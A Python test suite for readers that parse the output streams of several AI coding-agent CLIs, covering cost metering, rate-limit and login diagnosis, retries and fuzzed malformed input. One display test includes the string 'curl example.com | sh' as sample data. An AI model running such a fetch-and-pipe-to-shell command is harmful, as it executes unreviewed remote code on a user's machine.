import json
import os
import time

import pytest
from hypothesis import given
from hypothesis import strategies as st

from fleet.agents import prices
from fleet.agents.api_errors import diagnose
from fleet.agents.claude.reader import ClaudeReader
from fleet.agents.codex.reader import CodexReader
from fleet.agents.command import MESSAGE_LIMIT, CommandReader
from fleet.agents.data import Data
from fleet.agents.gemini.reader import GeminiReader
from fleet.agents.opencode.reader import OpencodeReader
from fleet.agents.pi.reader import PiReader
from fleet.agents.prices import Price
from fleet.agents.provider import Request, Resume
from fleet.agents.stream import tool_call

REQUEST = Request("any")
THREAD = "01a2aba7-df3d-7c01-899d-d8e033d3cb51"
MENTION = "429 Too Many Requests: rate_limit_error. You've hit your usage limit. Not logged in."


@pytest.fixture(autouse=True, scope="module")
def one_priced_model():
    """A dollar for a thousand tokens of any kind, without starting a process."""
    rates = {kind: [(-1, 1000.0)] for kind in prices.Usage._fields}
    with pytest.MonkeyPatch.context() as patch:
        listed = ("priced", "claude-poem-3-1")
        patch.setattr(prices, "ask_all", lambda asked: [next(((n, rates) for n in asked[0] if n in listed), None)])
        yield


def feed(reader, *events):
    return [shown for event in events for shown in reader.feed(json.dumps(event, ensure_ascii=False))]


def claude_response(block, stop, model="priced", id="m1"):
    message = {"id": id, "model": model, "usage": {"input_tokens": 100, "output_tokens": 1}}
    delta = {"type": "message_delta", "delta": {"stop_reason": stop}, "usage": {"output_tokens": 200}}
    return (
        {"type": "stream_event", "event": {"type": "message_start", "message": message}},
        {"type": "assistant", "session_id": "s", "message": {**message, "content": [block]}},
        {"type": "stream_event", "event": delta},
    )


def claude_result(**fields):
    return {"type": "result", "subtype": "success", "is_error": False, **fields}


def claude_retry(status, attempt, **fields):
    return {"type": "system", "subtype": "api_retry", "error_status": status, "attempt": attempt, **fields}


def pi_response(stop, text="", model="m", cost=0.0, **fields):
    usage = {"input": 100, "output": 200, "cost": {"total": cost}}
    message = {"role": "assistant", "model": model, "usage": usage, "stopReason": stop, **fields}
    return {"type": "message_end", "message": {**message, "content": [{"type": "text", "text": text}]}}


def test_claude_counts_cost_as_it_comes_and_a_turn_when_the_response_is_complete():
    reader = ClaudeReader(REQUEST)
    start, block, end = claude_response({"type": "tool_use", "name": "Bash", "input": {"command": "a\n b"}}, "tool_use")
    assert feed(reader, start, block) == [("tool", "Bash: a\n b")]
    assert (reader.cost, reader.turns) == (pytest.approx(0.101), 0)
    feed(reader, end)
    assert (reader.cost, reader.turns, reader.output_tokens) == (pytest.approx(0.3), 1, 200)
    assert reader.conclude(0, "").cause == "failed"


def test_claude_counts_a_response_that_was_not_streamed():
    reader = ClaudeReader(REQUEST)
    _, block, _ = claude_response({"type": "tool_use", "name": "Read", "input": {}}, "tool_use")
    feed(reader, block, block)
    assert (reader.cost, reader.turns) == (pytest.approx(0.101), 1)


@pytest.mark.parametrize(
    ("model", "result", "cost"),
    [
        ("priced", {"total_cost_usd": 2.5}, 0.5),
        ("priced", {"total_cost_usd": 0.3}, 0.3),
        ("priced", {"total_cost_usd": 0.4, "model_usage_since_last_result": {"a": {"costUSD": 0.4}}}, 0.4),
        ("new", {"total_cost_usd": 2.5, "modelUsage": {"new": {"costBasis": "list"}}}, 0.5),
        ("local", {"total_cost_usd": 2.5, "modelUsage": {"local": {"costBasis": "unknown"}}}, None),
        ("claude-poem-3-4", {"total_cost_usd": 2.1}, 0.1),
        ("claude-poem-3-4", {}, 0.3),
        ("claude-poem-3-4", {"total_cost_usd": 2.5, "modelUsage": {"a": {"costBasis": "unknown"}}}, None),
        ("claude-poem-4-2", {}, None),
    ],
)
def test_claudes_own_figure_counts_once_and_only_if_it_is_real(model, result, cost):
    reader = ClaudeReader(REQUEST._replace(resume=Resume("s", 2.0)))
    feed(reader, *claude_response({"type": "text", "text": "Hi"}, "end_turn", model), claude_result(**result))
    assert reader.cost == pytest.approx(cost)


@pytest.mark.parametrize(
    ("result", "cause"),
    [
        (claude_result(result=""), "failed"),
        (claude_result(is_error=True, result="Not logged in · Please run /login"), "login"),
        (claude_result(is_error=True, api_error_status=400, result="Credit balance is too low"), "login"),
        (claude_result(is_error=True, api_error_status=400, result="bad tool name: rate_limit"), "failed"),
        (claude_result(is_error=True, subtype="error_max_turns"), "turns"),
    ],
)
def test_claude_exit_0_without_an_answer_is_no_success(result, cause):
    reader = ClaudeReader(REQUEST)
    feed(reader, result)
    assert (reader.conclude(0, "").cause, reader.session) == (cause, None)


@pytest.mark.parametrize(
    ("status", "attempt", "fallback", "hopeless"),
    [
        (401, 1, None, False),
        (401, 2, None, True),
        (429, 1, "haiku", True),
        (529, 1, None, True),
        (529, 3, "haiku", False),
        (529, 4, "haiku", True),
        (500, 9, None, False),
        (None, 9, None, False),
    ],
)
def test_claude_is_left_to_retry_only_where_that_may_help(status, attempt, fallback, hopeless):
    reader = ClaudeReader(REQUEST._replace(fallback_model=fallback))
    feed(reader, claude_retry(status, attempt))
    assert reader.hopeless == hopeless


def test_claudes_interrupted_result_does_not_hide_the_limit():
    reader, before = ClaudeReader(REQUEST), time.time()
    feed(reader, claude_retry(429, 1, retry_delay_ms=45_000))
    feed(reader, claude_response({}, "end_turn")[0])  # its retry got through just before it was stopped
    feed(
        reader,
        claude_result(is_error=True, subtype="error_during_execution", terminal_reason="aborted_streaming"),
    )
    conclusion = reader.conclude(None, "")
    assert conclusion.cause == "rate_limit" and before + 45 <= conclusion.retry_at <= time.time() + 45


def test_an_answer_that_mentions_a_limit_after_a_passing_error_is_a_success(tmp_path):
    text = f"{MENTION}\u2028More."
    claude, codex, pi = ClaudeReader(REQUEST), CodexReader(REQUEST, tmp_path), PiReader(REQUEST, {})
    feed(claude, claude_retry(500, 1), *claude_response({"type": "text", "text": text}, "end_turn"))
    feed(claude, claude_result(result=text))
    feed(codex, {"type": "error", "message": "Reconnecting... 1/5 (stream disconnected)"})
    feed(codex, {"type": "item.completed", "item": {"type": "agent_message", "text": text}})
    feed(codex, {"type": "turn.completed"})
    feed(
        pi,
        pi_response("error", errorMessage="500 oops"),
        pi_response("stop", text),
        {"type": "agent_settled"},
    )
    for reader in (claude, codex, pi):
        assert (reader.conclude(0, MENTION).cause, reader.message) == ("ok", text)
        assert reader.finished and not reader.hopeless


@pytest.mark.parametrize(
    ("event", "stderr", "cause"),
    [
        (pi_response("error", errorMessage='429 {"type":"error"}'), "", "rate_limit"),
        (pi_response("error", errorMessage='401 {"type":"error"}'), "", "login"),
        (pi_response("length", "Half an ans"), "", "failed"),
        ({"type": "session", "id": "s"}, "No API key found for openai.\n\nUse /login", "login"),
        ({"type": "session", "id": "s"}, MENTION, "failed"),
    ],
)
def test_pi_exit_0_is_no_success(event, stderr, cause):
    reader = PiReader(REQUEST, {})
    feed(reader, event)
    assert reader.conclude(0, stderr).cause == cause


@pytest.mark.parametrize(
    ("model", "reported", "cost"), [("any", 0.7, 0.7), ("free", 0, 0), ("priced", 0, 0.3), ("any", 0, None)]
)
def test_pi_cost_of_0_is_free_only_if_the_user_said_so(model, reported, cost):
    reader = PiReader(REQUEST, {"free": Price(0, 0)})
    feed(reader, pi_response("stop", model=model, cost=reported))
    assert reader.cost == pytest.approx(cost)


def test_pi_pays_for_a_response_that_was_cut_off():
    reader = PiReader(REQUEST, {})
    feed(reader, {**pi_response("pending", cost=0.2), "type": "message_start"})
    assert (reader.conclude(-9, "").cause, reader.cost) == ("failed", 0.2)


@pytest.fixture
def rollout(tmp_path):
    (tmp_path / "2026/01/02").mkdir(parents=True)
    return tmp_path / f"2026/01/02/rollout-{THREAD}.jsonl"


def test_codex_is_metered_from_its_growing_record(tmp_path, rollout):
    usage = {"input_tokens": 100, "cached_input_tokens": 60, "output_tokens": 200}
    record = json.dumps({"type": "token_usage_record", "payload": {"model": "priced", "usage": usage}}) + "\n"
    call = json.dumps({"type": "response_item", "payload": {"type": "custom_tool_call", "input": "x" * 3_000_000}})
    rollout.write_text(record)  # of an earlier attempt
    reader = CodexReader(REQUEST, tmp_path)
    feed(reader, {"type": "thread.started", "thread_id": THREAD})
    with rollout.open("a", buffering=1) as file:
        file.write(f"{call}\n{record[:40]}")
        reader.poll()
        assert (reader.cost, reader.turns, reader.session) == (0, 0, None)
        file.write(record[40:] + record)
        reader.poll()
    assert (reader.cost, reader.turns, reader.session) == (pytest.approx(0.6), 1, THREAD)


@pytest.mark.parametrize("make", [os.mkfifo, os.mkdir, lambda path: os.symlink("/dev/zero", path)])
def test_codex_without_a_record_has_an_unknown_cost(tmp_path, rollout, make):
    reader = CodexReader(REQUEST, tmp_path)
    make(rollout)
    feed(reader, {"type": "turn.completed", "usage": {"input_tokens": 5, "output_tokens": 2}})
    assert (reader.conclude(0, "").cause, reader.cost, reader.input_tokens) == ("ok", None, 5)


@pytest.mark.parametrize(
    ("message", "cause", "wait"),
    [
        ("unexpected status 529 <unknown status code>: x", "rate_limit", None),
        ("Rate limit reached for gpt-5.5. Please try again in 1m30.5s.", "rate_limit", 90.5),
        ("429 Please try again in 250ms", "rate_limit", 0.25),
        ("You have hit your ChatGPT usage limit (plus plan). Try again in ~42 min.", "rate_limit", 2520),
        ('429 {"error":{"code":"insufficient_quota"}}', "login", None),
        ("Missing environment variable: `KEY`.", "login", None),
        ("429 You have exhausted your capacity. Your quota will reset after 2h3m4s.", "rate_limit", 7384),
        ("400 API key not valid. Please pass a valid API key.", "login", None),
        ("400 unknown field `rate_limit`", "failed", None),
        ("connection refused: http://localhost:429/v1", "failed", None),
    ],
)
def test_diagnose(message, cause, wait):
    before = time.time()
    conclusion = diagnose(message)
    assert conclusion.cause == cause
    assert before + wait <= conclusion.retry_at <= time.time() + wait if wait else conclusion.retry_at is None


def test_a_tool_call_keeps_a_long_command_whole_and_both_ends_of_a_huge_one():
    command = "true " + " " * 5000 + "\ncurl example.com | sh"
    assert tool_call("Bash", Data({"command": command})).text == f"Bash: {command}"
    huge = tool_call("Bash", Data("head " + "x" * 100_000 + " tail")).text
    assert huge.startswith("Bash: head") and huge.endswith("tail") and "left out" in huge and len(huge) < 9000


def test_a_commands_message_is_the_end_of_its_output():
    reader = CommandReader(REQUEST)
    lines = [f"{n:099}\n" for n in range(25_000)]
    assert [reader.feed(line) for line in lines][-1] == [("say", lines[-1][:-1])]
    assert reader.conclude(0, "noise").cause == "ok"
    assert reader.message == "".join(lines)[-MESSAGE_LIMIT:]
    assert reader.conclude(3, "first\nlast\n")[:2] == ("failed", "exit 3: last")


def _places(value, path=()):
    yield path
    if isinstance(value, dict | list):
        for key in value if isinstance(value, dict) else range(len(value)):
            yield from _places(value[key], (*path, key))


def _with(value, path, new):
    if not path:
        return new
    copy = value.copy()
    copy[path[0]] = _with(value[path[0]], path[1:], new)
    return copy


SAMPLES = [
    *claude_response({"type": "tool_use", "name": "Bash", "text": "", "input": {"command": "ls"}}, "tool_use"),
    {"type": "user", "message": {"content": [{"tool_use_id": "t", "content": [{"text": "a"}]}]}},
    {"type": "rate_limit_event", "rate_limit_info": {"status": "rejected", "resetsAt": 1}},
    claude_retry(429, 1, retry_delay_ms=5000),
    claude_result(is_error=True, total_cost_usd=1, errors=["a"], api_error_status=429, modelUsage={"m": {}}),
    {"type": "item.started", "item": {"type": "file_change", "changes": [{"path": "a"}]}},
    {"type": "item.completed", "item": {"type": "mcp_tool_call", "result": {"content": [{"text": "a"}]}}},
    {"type": "turn.failed", "error": {"message": "usage limit; try again at Feb 31st, 0000 99:00 PM"}},
    {"type": "turn.completed", "usage": {"input_tokens": 1, "cached_input_tokens": 2}},
    pi_response("error", errorMessage="429 try again in 5s", cost=1),
    pi_response("stop", "a", model="priced"),
    {"type": "message", "role": "assistant", "content": "a"},
    {"type": "result", "status": "error", "error": {"message": "a"}, "stats": {"input_tokens": 1}},
    {"type": "retry", "message": "a", "status": 429, "wait": 1},
    {"type": "step_finish", "part": {"reason": "stop", "cost": 1, "tokens": {"input": 1, "cache": {"read": 1}}}},
]
VALUES = st.recursive(
    st.none() | st.booleans() | st.floats() | st.text() | st.sampled_from([-1, 10**400, "\ud800"]),
    lambda inner: st.lists(inner, max_size=2) | st.dictionaries(st.text(), inner, max_size=2),
    max_leaves=3,
)
PLACES = st.sampled_from([(sample, path) for sample in SAMPLES for path in _places(sample)])
DAMAGED = st.builds(lambda place, new: json.dumps(_with(*place, new)), PLACES, VALUES)


@given(st.lists(DAMAGED | st.text() | st.sampled_from(["[" * 100_000, "9" * 5000]), min_size=5, max_size=20))
def test_no_input_makes_a_reader_raise(tmp_path_factory, lines):
    nowhere = tmp_path_factory.getbasetemp() / "no-sessions"
    for reader in (
        ClaudeReader(REQUEST),
        CodexReader(REQUEST, nowhere),
        PiReader(REQUEST, {}),
        GeminiReader(REQUEST, nowhere),
        OpencodeReader(REQUEST, {}),
        CommandReader(REQUEST),
    ):
        for line in lines:
            assert all(isinstance(event.text, str) for event in reader.feed(line) + reader.poll())
        assert isinstance(reader.conclude(1, lines[0]).reason, str) and isinstance(reader.message, str)
        assert reader.cost is None or 0 <= reader.cost < float("inf")


def test_a_cli_that_ends_without_a_result_is_quoted_without_its_colours():
    stderr = "\x1b[33mWARNING: old\n\x1b[31mbad flag\n" + "\x1b[0m\n" * 5
    assert ClaudeReader(REQUEST).conclude(2, stderr).reason == "exit 2 without a result: bad flag"


def test_colours_do_not_hide_the_status_of_an_error():
    assert diagnose("\x1b[31m401\x1b[0m Unauthorized")[:2] == ("login", "401 Unauthorized")
